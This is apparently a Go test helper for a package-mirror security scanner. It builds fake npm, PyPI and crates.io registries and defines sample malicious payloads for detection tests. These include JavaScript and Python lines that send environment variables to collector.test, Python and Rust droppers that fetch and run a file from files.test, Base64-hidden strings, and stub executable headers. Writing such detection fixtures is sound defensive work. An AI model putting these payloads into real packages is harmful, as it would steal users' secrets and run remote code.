package incidents

import (
	"cmp"
	"encoding/json/jsontext"
	"encoding/json/v2"
	"fmt"
	"maps"
	"strings"
	"testing"
	"time"

	"offing/internal/testutil/archivetest"
	"offing/internal/testutil/fakecrates"
	"offing/internal/testutil/fakenpm"
	"offing/internal/testutil/fakepypi"
	"offing/internal/testutil/mirrortest"
)

type files = archivetest.Files

// release is one version in any ecosystem. Its archive has a manifest, an ordinary source file, and files.
type release struct {
	name, version string
	// age is the time from its publication to the start of the incident.
	age                                         time.Duration
	files                                       files
	dependencies, optionalDependencies, scripts map[string]string
	// publisher defaults to the package's usual account. isTrusted means trusted publishing, and implies provenance.
	publisher                string
	hasProvenance, isTrusted bool
	isSdist                  bool
}

// upstreams are the three registries of one mirror.
type upstreams struct {
	npm    *fakenpm.Registry
	pypi   *fakepypi.Registry
	crates *fakecrates.Registry
	// startTime is when every incident starts.
	startTime time.Time
}

func startUpstreams(m *mirrortest.Mirror, startTime time.Time) *upstreams {
	u := &upstreams{fakenpm.New(), fakepypi.New(), fakecrates.New(), startTime}
	m.AddUpstream("npm", u.npm, "/")
	m.AddUpstream("pypi", u.pypi, "/simple/")
	m.AddUpstream("crates", u.crates, "/index/")
	return u
}

func marshalJSON(t *testing.T, value any) jsontext.Value {
	text, err := json.Marshal(value, json.Deterministic(true), jsontext.Multiline(true))
	if err != nil {
		t.Fatal(err)
	}
	return text
}

// publishRelease publishes r, and returns the path of its download on the mirror.
func (u *upstreams) publishRelease(t *testing.T, ecosystem string, r release) string {
	published := u.startTime.Add(-r.age)
	switch ecosystem {
	case "npm":
		user := map[string]any{"name": cmp.Or(r.publisher, "maintainer")}
		if r.isTrusted {
			user = map[string]any{"name": "GitHub Actions", "trustedPublisher": map[string]string{"id": "github"}}
		}
		manifest := marshalJSON(t, map[string]any{
			"name": r.name, "version": r.version, "scripts": r.scripts, "dependencies": r.dependencies, "optionalDependencies": r.optionalDependencies,
		})
		u.npm.PublishReleases(fakenpm.Release{
			Name: r.name, Version: r.version, Published: published, Attested: r.hasProvenance || r.isTrusted,
			Scripts: r.scripts, Dependencies: r.dependencies, OptionalDependencies: r.optionalDependencies,
			Extra:   map[string]jsontext.Value{"_npmUser": marshalJSON(t, user)},
			Tarball: files{"package.json": string(manifest), "index.js": ordinaryJavaScript}.Merge(r.files).BuildTarGzip("package/"),
		})
		return "/npm/" + fakenpm.TarballPath(r.name, r.version)
	case "pypi":
		module, metadata := fakepypi.FormatModuleName(r.name), fmt.Sprintf("Metadata-Version: 2.4\nName: %s\nVersion: %s\n", r.name, r.version)
		root, sources := module+"-"+r.version, files{module + "/__init__.py": ordinaryPython}.Merge(r.files)
		content := sources.Merge(files{root + ".dist-info/METADATA": metadata}).BuildZip()
		if r.isSdist {
			content = sources.Merge(files{"PKG-INFO": metadata}).BuildTarGzip(root + "/")
		}
		fileName, _ := u.pypi.PublishFile(fakepypi.File{
			Project: r.name, Version: r.version, Published: published, Sdist: r.isSdist, Content: content, Attested: r.hasProvenance,
		})
		return "/pypi/files/" + r.name + "/" + fileName
	default:
		crate := fakecrates.Crate{Name: r.name, Version: r.version, Published: published}
		manifest := fmt.Sprintf("[package]\nname = %q\nversion = %q\n[dependencies]\n", r.name, r.version)
		for name := range maps.Keys(r.dependencies) {
			crate.Deps = append(crate.Deps, fakecrates.Dep{Name: name, Req: r.dependencies[name]})
			manifest += fmt.Sprintf("%s = %q\n", name, r.dependencies[name])
		}
		crate.Content = files{"Cargo.toml": manifest, "src/lib.rs": ordinaryRust}.Merge(r.files).BuildTarGzip(r.name + "-" + r.version + "/")
		u.crates.PublishCrate(crate)
		return "/crates/files/" + r.name + "/" + r.version + "/download"
	}
}

// withdrawRelease yanks a crate, or removes a release from PyPI.
func (u *upstreams) withdrawRelease(ecosystem string, r release) {
	if ecosystem == "crates" {
		u.crates.SetYanked(r.name, r.version, true)
	} else {
		u.pypi.RemoveVersion(r.name, r.version)
	}
}

const (
	ordinaryJavaScript = "module.exports = function add(a, b) {\n  return a + b;\n};\n"
	ordinaryPython     = "def add(a, b):\n    return a + b\n"
	ordinaryRust       = "pub fn add(a: u32, b: u32) -> u32 {\n    a + b\n}\n"
)

// The payloads. Those that would have an effect are in a function that nothing calls.
const (
	plainJavaScript = "function unused() {\n  fetch('https://collector.test/', { method: 'POST', body: JSON.stringify(process.env) });\n}\n"
	plainPython     = "def unused():\n    urllib.request.urlopen('https://collector.test/', data=str(os.environ).encode())\n"
	pythonDropper   = "def unused():\n    urllib.request.urlretrieve('https://files.test/tool', 'tool')\n    subprocess.run(['./tool'])\n"
	plainRust       = "fn unused() {\n    let _ = reqwest::blocking::get(\"https://files.test/tool\");\n    let _ = std::process::Command::new(\"./tool\");\n}\n"
	// minifiedJavaScript hides its strings with Base64, and has no construct that is specific to an obfuscator.
	minifiedJavaScript = `function u(){const t=Buffer.from("aHR0cHM6Ly9maWxlcy50ZXN0Lw==","base64"),n=Buffer.from("Li4v","base64");return t.toString()+n.toString()}`
	// encodedPython is the Base64 encoding of "import os\n".
	encodedPython = "aW1wb3J0IG9zCg=="
)

var (
	// obfuscatedJavaScript has the form of javascript-obfuscator's output, and only adds numbers.
	obfuscatedJavaScript = func() string {
		var source strings.Builder
		for i := range 40 {
			fmt.Fprintf(&source, "function _0x%04x(_0x%06x){return _0x%06[2]x+0x%x;}", 0x1a2b+i*97, 0x3c4d5e+i*7919, i)
		}
		return source.String()
	}()
	// These have only the header of their format.
	elfFile = "\x7fELF" + strings.Repeat("\x00", 60)
	dllFile = "MZ" + strings.Repeat("\x00", 58) + "\x40\x00\x00\x00PE\x00\x00"
)

// repeatToSize repeats source until it has at least size bytes.
func repeatToSize(source string, size int) string { return strings.Repeat(source, size/len(source)+1) }
